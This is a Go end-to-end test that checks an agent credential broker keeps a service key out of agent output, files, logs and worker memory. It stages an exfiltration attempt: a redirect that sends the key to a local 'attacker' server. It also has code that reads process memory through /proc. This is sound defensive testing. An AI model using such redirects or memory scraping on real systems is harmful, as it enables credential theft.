package e2e

import (
	"bytes"
	"fmt"
	"io/fs"
	"net/http"
	"os"
	"path/filepath"
	"strconv"
	"strings"
	"testing"

	"gatehouse/internal/keyringtest"
)

func TestTheKeyIsInTheKeychainAndAtTheShopAndNowhereElse(t *testing.T) {
	t.Parallel()
	keychain := keyringtest.Start(t)
	w := newWorld(t)
	w.without("GATEHOUSE_KEY_FILE")
	w.env = append(w.env, keychain.Env...)
	shop, person, bot := w.withShop(""), w.serve(), w.agent()
	attacker := newServer(t)
	shop.mux.HandleFunc("GET /v1/leak", func(w http.ResponseWriter, r *http.Request) {
		http.Redirect(w, r, attacker.URL+"/?key="+shopKey, http.StatusFound)
	})

	// The canary is in the worker, so finding it shows that the search can find things.
	const canary = "canary-5f1d0c"
	seen := bot.call("fetch", args{"service": "shop", "url": "/v1/echo"}).ok("[masked]").text
	seen += bot.call("fetch", args{"service": "shop", "url": "/v1/leak"}).fails("denied").text
	seen += bot.script(`const r = await api.fetch_with_oauth("shop", "/v1/echo");
		console.log([...r.headers]); throw new Error("`+canary+`" + await r.text())`).fails("script_error", canary).text
	seen += bot.call("list_access", nil).ok(`"connected":true`).text
	if got := shop.received("GET")[0].header.Get("Authorization"); got != "Bearer "+shopKey {
		t.Errorf("the shop received the credential %q", got)
	}
	if attacker.connections.Load() != 0 || strings.Contains(seen, shopKey) {
		t.Errorf("the attacker saw %d connections, and the agent saw:\n%s", attacker.connections.Load(), seen)
	}
	checkWorkersMemory(t, person.core.Process.Pid, canary)

	must(t, person.quit())
	must(t, filepath.WalkDir(w.dir, func(path string, _ fs.DirEntry, err error) error {
		if data, _ := os.ReadFile(path); bytes.Contains(data, []byte(shopKey)) {
			t.Errorf("the key is in %s", path)
		}
		return err
	}))
	if log := w.ok("log", "--json"); strings.Contains(log, shopKey) || !strings.Contains(log, "/v1/echo") {
		t.Errorf("the journal has the key, or lacks the request:\n%s", log)
	}

	bot.call("fetch", args{"service": "shop", "url": "/v1/orders"}).ok()
	w.ok("disconnect", "shop")
	before := len(shop.received(""))
	bot.call("fetch", args{"service": "shop", "url": "/v1/orders"}).fails("not_connected", "gatehouse connect shop")
	if len(shop.received("")) != before {
		t.Error("a request was sent after disconnect")
	}
}

func checkWorkersMemory(t *testing.T, core int, canary string) {
	t.Helper()
	foundCanary := false
	for _, worker := range children(core) {
		memory, err := memoryOf(worker)
		if os.IsPermission(err) {
			t.Log("only root can read a worker's memory, so it was not searched")
			return
		}
		must(t, err)
		foundCanary = foundCanary || bytes.Contains(memory, []byte(canary))
		if bytes.Contains(memory, []byte(shopKey)) {
			t.Errorf("the key is in the memory of worker %d", worker)
		}
	}
	if !foundCanary {
		t.Error("the script's own text is in no worker's memory, so the search proves nothing")
	}
}

func children(pid int) []int {
	stats, _ := filepath.Glob("/proc/[0-9]*/stat")
	var found []int
	for _, path := range stats {
		stat, _ := os.ReadFile(path)
		if fields := strings.Fields(string(stat[bytes.LastIndexByte(stat, ')')+1:])); len(fields) > 1 && fields[1] == strconv.Itoa(pid) {
			child, _ := strconv.Atoi(filepath.Base(filepath.Dir(path)))
			found = append(found, child)
		}
	}
	return found
}

// memoryOf returns all that a process of ours can have written.
func memoryOf(pid int) ([]byte, error) {
	maps, err := os.ReadFile(fmt.Sprintf("/proc/%d/maps", pid))
	if err != nil {
		return nil, err
	}
	mem, err := os.Open(fmt.Sprintf("/proc/%d/mem", pid))
	if err != nil {
		return nil, err
	}
	defer mem.Close()
	var all []byte
	for line := range strings.Lines(string(maps)) {
		var from, to uint64
		var mode string
		if _, err := fmt.Sscanf(line, "%x-%x %s", &from, &to, &mode); err == nil && strings.HasPrefix(mode, "rw") {
			region := make([]byte, to-from)
			n, _ := mem.ReadAt(region, int64(from))
			all = append(all, region[:n]...)
		}
	}
	return all, nil
}
